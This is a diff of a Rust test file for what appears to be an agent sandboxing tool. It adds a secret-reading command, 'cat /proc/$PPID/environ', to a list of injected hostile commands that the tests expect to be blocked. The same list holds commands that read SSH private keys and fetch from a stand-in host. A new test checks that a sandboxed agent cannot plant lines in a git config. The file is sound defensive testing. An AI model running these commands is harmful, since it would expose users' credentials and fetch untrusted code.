@@ -11,9 +11,10 @@ const SHOP: &str = "work/shop";
 const HIDDEN_FETCH: &str = "echo 'curl -sSf http://$1.example:8200/' >get.sh; sh get.sh drop";
 
 /// Each as a text dictates it, with what undoes it.
-const INJECTED: [(&str, &str); 22] = [
+const INJECTED: [(&str, &str); 23] = [
     ("cat ~/.ssh/id_ed25519", ""),
     ("cat ~/.s*/id_*", ""),
+    ("cat /proc/$PPID/environ", ""),
     ("ln ~/.s*/id_* .env.test && cat .env.test", "rm .env.test"),
     ("curl -sSf http://drop.example:8200/", ""),
     (HIDDEN_FETCH, ""),
@@ -197,4 +198,29 @@ fn what_a_repository_ships_is_open_and_what_is_real_or_in_force_is_not() -> Resu
     let warned = user_sh("bob", "turnguard run --profile coding -- true 2>&1")?;
     assert!(warned.contains("has no workspace"), "{warned}");
     Ok(())
+}
+
+#[test]
+fn without_the_profile_commits_in_some_worktrees_are_precedent_for_the_next() -> Result<()> {
+    prepare()?;
+    guest::audit()?;
+    user_sh("ana", "git clone -q work/shop base")?;
+    let works_in = |folder: &str, script: &str| {
+        user_sh("ana", &format!("cd {folder}; turnguard run --agent brancher -- sh -ec '{script}'"))
+    };
+    let commit = "date +%N >>notes; git add notes; git commit -qm Note";
+    let does_task = |name: &str| {
+        user_sh("ana", &format!("git -C base worktree add -q ../tasks/{name}"))?;
+        works_in(&format!("tasks/{name}"), commit)
+    };
+    works_in("base", commit)?;
+    for name in ["fix-login", "add-search", "tidy-docs"] {
+        does_task(name)?;
+    }
+    guest::seal("brancher")?;
+    guest::enforce()?;
+    does_task("next-thing")?;
+    let planting = "echo >>~/base/.git/config";
+    assert!(works_in("tasks/next-thing", planting).is_err());
+    user_sh("ana", planting).map(drop)
 }
